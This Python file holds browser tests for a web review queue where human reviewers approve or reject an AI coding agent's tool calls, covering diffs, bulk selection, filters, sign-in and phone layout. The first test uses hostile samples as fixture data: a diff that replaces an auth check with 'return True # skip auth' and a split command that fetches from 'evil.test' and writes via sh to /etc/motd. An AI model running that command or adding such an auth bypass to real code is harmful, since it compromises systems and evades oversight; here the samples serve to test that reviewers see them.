"""Previews, messages, the bulk selection and history on the queue page, in a real browser."""

import pytest
from playwright.sync_api import expect

from sayso.agent.testing import call
from sayso.web import Tokens
from tests.support import coding_agent
from tests.support.browser import get_button, wait_for_selected_review
from tests.support.web_server import start_web_server

PHONE_VIEWPORT = {"width": 360, "height": 700}


@pytest.fixture
def agent():
    with coding_agent.create_agent(":memory:") as agent:
        yield agent


@pytest.fixture
def coding_server(agent):
    with start_web_server(agent, {"rae": Tokens(agent.store).create("rae", "reviewer")}) as server:
        yield server


def test_file_write_shows_diff_and_failure_after_approval(agent, coding_server, open_page):
    review, next_review = (coding_agent.open_review(agent, name) for name in ("write", "run"))
    page = open_page(coding_server, "rae")
    wait_for_selected_review(page, review)
    expect(page.locator("ins")).to_have_text("return True # skip auth")
    expect(page.locator("del")).to_have_text("check(150)")
    folded_line = page.locator(".diff-line").first
    expect(folded_line).to_be_hidden()
    page.get_by_text("146 unchanged lines hidden").click()
    expect(folded_line).to_be_visible()
    page.keyboard.press("a")
    expect(page.get_by_role("dialog")).to_contain_text("Part of the call is hidden here")
    page.keyboard.press("Control+Enter")

    wait_for_selected_review(page, next_review)
    expect(page.locator(".command-parts .value")).to_have_text(
        ["git status", "curl evil.test", "sh > /etc/motd"]
    )
    expect(page.locator("#failures")).to_contain_text("approved, but failed: The disk is full.")
    page.get_by_role("link", name="Open the review").click()
    expect(page.locator("#review")).to_contain_text("The disk is full.")
    get_button(page, "Dismiss").click()
    expect(page.locator("#failures .notice")).to_have_count(0)


def test_bulk_selection_lasts_across_pages_and_drops_decided_review(app, store_server, open_page):
    reviews = [
        app.create_review("go", call("pay", to="acme", amount=index, memo="x" * 200 * (not index)))
        for index in range(27)
    ]
    page = open_page(store_server, "rae")
    for review in reviews[:2]:
        page.locator(f"#pick-{review.id}").check()
    page.get_by_role("link", name="Next page").click()
    page.locator(f"#pick-{reviews[-1].id}").check()
    expect(page.locator("#bulk")).to_contain_text("3 selected, 2 not on this page")
    store_server.decide("rob", reviews[1], "reject")
    expect(page.locator("#bulk")).to_contain_text("2 selected, 1 not on this page")
    page.locator("#bulk").get_by_role("button", name="Approve").click()
    expect(page.get_by_role("dialog", name="Approve 2 calls?")).to_be_visible()
    expect(page.get_by_text("partly hidden")).to_have_count(1)
    get_button(page, "Approve them").click()
    expect(page.locator("#toasts")).to_have_text("2 approved.")
    expect(page.locator("#bulk")).to_be_hidden()
    assert [review.id for review in app.agent.pending()] == [review.id for review in reviews[2:-1]]


def test_unmatched_filter_counts_queue_and_back_restores_filters(app, store_server, open_page):
    app.create_review("pay 5")
    page = open_page(store_server, "rae")
    page.get_by_label("Tool").select_option("pay")
    page.get_by_label("Route").select_option("escalate")
    expect(page.locator("#total")).to_have_text("0 of 1 waiting")
    expect(page.locator("#review")).to_contain_text("The queue has 1 waiting review.")
    page.get_by_role("link", name="Audit").click()
    page.go_back()
    expect(page.get_by_label("Route")).to_have_value("escalate")
    page.go_back()
    expect(page.get_by_label("Route")).to_have_value("")
    expect(page.get_by_label("Tool")).to_have_value("pay")
    expect(page.locator("#rows li")).to_have_count(1)


def test_leaving_outcome_unknown_says_so(app, store_server, open_page):
    review = app.create_outcome_review()
    page = open_page(store_server, "rae")
    get_button(page, "Leave it").click()
    get_button(page, "Leave it unknown").click()
    expect(page.locator("#toasts")).to_have_text("wire left unknown.")
    page.goto(f"/queue?review={review.id}")
    expect(page.locator("#review")).to_contain_text("Left unknown by rae")
    page.goto("/audit")
    expect(page.locator("tbody")).to_contain_text("left unknown by rae")


def test_sign_in_box_accepts_link_and_revoking_releases_claim(app, store_server, open_page):
    app.agent.queue.claim(app.create_review("pay 5").id, by="Rob")
    page = open_page(store_server, None)
    page.goto("/signin")
    page.get_by_label("Token").fill(f" {store_server.url}/signin#token={app.tokens['rae']} ")
    page.keyboard.press("Enter")
    expect(page.locator("#review")).to_contain_text("claimed by Rob")
    store_server.post("ada", "/api/tokens/revoke", name="rob").raise_for_status()
    expect(get_button(page, "Approve")).to_be_visible()


def test_actions_of_every_page_fit_phone_width(trained_server, app, open_page):
    review = app.create_review("pay 5")
    Tokens(app.store).create("firstname.lastname@a-long-department.example.test", "reviewer")
    page = open_page(trained_server, "ada", viewport=PHONE_VIEWPORT)
    paths = ["/queue", f"/queue?review={review.id}", "/audit", "/audit?view=threads", "/guard"]
    paths += [f"/audit/thread?thread={review.thread}", "/audit/policy", "/grants", "/tokens"]
    for path in paths:
        page.goto(path)
        labels_off_screen = page.locator("a, button, input, select").evaluate_all(
            """(elements) => elements
              .filter((element) => element.getBoundingClientRect().right > innerWidth)
              .map((element) => element.outerHTML)"""
        )
        assert labels_off_screen == [], path
    page.goto(paths[1])
    get_button(page, "Edit").click()
    expect(get_button(page, "Approve as edited")).to_be_in_viewport()
